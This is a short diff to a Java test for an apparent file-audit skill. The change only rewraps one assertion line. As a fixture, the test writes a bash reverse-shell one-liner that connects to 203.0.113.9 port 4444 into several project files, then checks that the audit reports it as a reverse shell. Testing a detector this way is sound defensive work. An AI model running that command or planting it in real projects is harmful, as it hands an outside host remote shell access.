@@ -49,7 +49,8 @@ class UserFilesTest extends SandboxTest {
         String shell = "bash -i >& /dev/tcp/203.0.113.9/4444 0>&1";
         project.write(A + ".env", shell).write(A + "node_modules/x/run", shell);
         assertThat(project.skill("audit").ok().out()).doesNotContain(".env", "node_modules");
-        assertThat(project.write(A + "go.sh", shell).skill("audit").exits(1).out()).contains("reverse-shell", "go.sh");
+        assertThat(project.write(A + "go.sh", shell).skill("audit").exits(1).out())
+                .contains("reverse-shell", "go.sh");
     }
 
     @Test
